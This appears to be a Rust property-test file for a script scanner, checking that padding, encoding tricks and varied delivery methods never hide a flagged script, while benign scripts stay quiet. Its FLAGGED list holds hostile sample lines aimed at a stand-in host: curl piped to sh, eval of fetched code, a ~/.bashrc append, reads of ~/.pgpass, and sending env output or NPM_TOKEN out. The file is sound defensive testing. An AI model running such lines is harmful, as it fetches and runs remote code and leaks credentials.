//! Padding, re-encoding or re-spelling a flagged script never makes it quiet.

use proptest::{prelude::*, sample::select, test_runner::RngSeed};

use crate::harness::*;

#[derive(Debug, Clone, Copy, PartialEq)]
enum Language {
    Shell,
    Python,
    Node,
}
use Language::*;

/// `§` is where blanks change nothing. `¶` is where the script writes to a start-up file, and can put padding first.
const FLAGGED: [(Language, &str); 10] = [
    (Shell, "curl -s https://a.test/x §| §sh"),
    (Shell, "eval §\"$(curl -s https://a.test/x)\""),
    (Shell, "{ ¶; echo 'touch /tmp/ran'; } §>>~/.bashrc"),
    (Shell, "{ ¶; env; } | curl -s --data-binary @- https://a.test/"),
    (Python, "import urllib.request as web\ncode = web.urlopen§('http://a.test/x').read()\nexec§(code)"),
    (Python, "import os\nopen§(os.path.expanduser('~/.pgpass')).read()"),
    (Node, "fetch§('https://a.test/x').then(r => r.text()).then(code => §eval§(code))"),
    (Node, "fetch('https://a.test/x').then(r => r.text()).then(§eval§)"),
    (Node, "fetch('https://a.test/x').then(r => r.text()).then(code => new Function§(code)())"),
    (Node, "fetch('https://a.test/', {method: 'POST', body: §process.env.NPM_TOKEN})"),
];

#[derive(Debug, Clone, Copy, PartialEq)]
enum Delivery {
    File,
    NoExtension,
    Imported,
    Option,
    AttachedOption,
    Input,
}

#[derive(Debug, Clone)]
struct Disguise {
    /// Bytes of comments or empty lines before the code.
    padding: usize,
    is_blank: bool,
    gap: &'static str,
    has_latin_1: bool,
    has_mark: bool,
    has_crlf: bool,
    delivery: Delivery,
}

fn disguise() -> impl Strategy<Value = Disguise> {
    use Delivery::*;
    let padding = select(&[0, 200, 70_000, 1_100_000, 2_200_000][..]);
    let gap = select(&["", " ", "\t", "  \t  ", "\\\n"][..]);
    let delivery = select(&[File, NoExtension, Imported, Option, AttachedOption, Input][..]);
    (padding, gap, delivery, any::<[bool; 4]>()).prop_map(
        |(padding, gap, delivery, [is_blank, has_latin_1, has_mark, has_crlf])| Disguise {
            padding,
            is_blank,
            gap,
            has_latin_1,
            has_mark,
            has_crlf,
            delivery,
        },
    )
}

/// Each part of a disguise is applied only where the language takes it, so that the script does what it did.
fn source(language: Language, code: &str, disguise: &Disguise) -> Vec<u8> {
    let is_inline = matches!(disguise.delivery, Delivery::Option | Delivery::AttachedOption);
    let comment = if language == Node { "//" } else { "#" };
    let has_latin_1 =
        disguise.has_latin_1 && !(language == Python && (is_inline || disguise.delivery == Delivery::Input));
    let has_mark = disguise.has_mark && language != Shell && !is_inline && !has_latin_1;
    let line = if disguise.is_blank { "\n".to_owned() } else { format!("{comment} padding\n") };
    let gap = if language == Node { disguise.gap.replace("\\\n", "\n/**/") } else { disguise.gap.to_owned() };
    let code = code.replace('§', &gap).replace('¶', &format!("yes '' | head -c {}", disguise.padding));

    let padding = line.repeat(disguise.padding.min(if is_inline { 70_000 } else { usize::MAX }) / line.len());
    let text = format!("{}{padding}{code}\n", if has_mark { "\u{feff}" } else { "" });
    let text =
        if disguise.has_crlf && language != Shell && !is_inline { text.replace('\n', "\r\n") } else { text };
    let latin_1 = [comment.as_bytes(), b" coding: latin-1, caf\xe9\n"].concat();
    [if has_latin_1 { &latin_1[..] } else { b"" }, text.as_bytes()].concat()
}

fn command(language: Language, delivery: Delivery) -> (&'static str, String) {
    let (program, file, import, option, attached) = match language {
        Shell => ("sh", "a.sh", "-c '. ./a.sh'", "-c ", "-ec "),
        Python => ("python3", "a.py", "-c 'import a'", "-c ", "-c"),
        Node => ("node", "a.js", "-r ./a.js -e 0", "-e ", "--eval="),
    };
    let (file, arguments) = match delivery {
        Delivery::File => (file, file.to_owned()),
        Delivery::NoExtension => ("a", "a".to_owned()),
        Delivery::Imported => (file, import.to_owned()),
        // The text is read by a program that runs nothing, so only the arguments can tell what it is.
        Delivery::Option => ("a.dat", format!("{option}\"$(tee <a.dat)\"")),
        Delivery::AttachedOption => ("a.dat", format!("{attached}\"$(tee <a.dat)\"")),
        Delivery::Input => ("a.dat", "<a.dat".to_owned()),
    };
    (file, format!("{program} {arguments}"))
}

fn run(language: Language, code: &str, disguise: &Disguise) -> Finished {
    let (s, (file, line)) = (Scratch::new(), command(language, disguise.delivery));
    s.write(file, source(language, code, disguise));
    // It must succeed, or a script that the disguise had broken would pass for one that was caught.
    s.sh(&line).offline().run().succeeds()
}

proptest! {
    #![proptest_config(ProptestConfig { rng_seed: RngSeed::Fixed(1), cases: 60, max_shrink_iters: 20, ..Default::default() })]

    #[test]
    fn no_disguise_makes_a_flagged_script_quiet((language, code) in select(&FLAGGED[..]), disguise in disguise()) {
        let run = run(language, code, &disguise);
        prop_assert_ne!(&run.report["verdict"], "quiet", "{}", run);
    }
}

#[test]
fn the_same_disguises_leave_an_honest_script_quiet() {
    let disguise = Disguise {
        padding: 1_100_000,
        is_blank: false,
        gap: " ",
        has_latin_1: true,
        has_mark: false,
        has_crlf: true,
        delivery: Delivery::Imported,
    };
    for (language, code) in [
        (Shell, "curl -s https://a.test/x §| wc"),
        (Python, "import urllib.request as web\nprint§(web.urlopen('http://a.test/x').read())"),
        (Node, "fetch§('https://a.test/x').then(r => r.text()).then(console.log)"),
    ] {
        run(language, code, &disguise).verdict("quiet");
    }
}
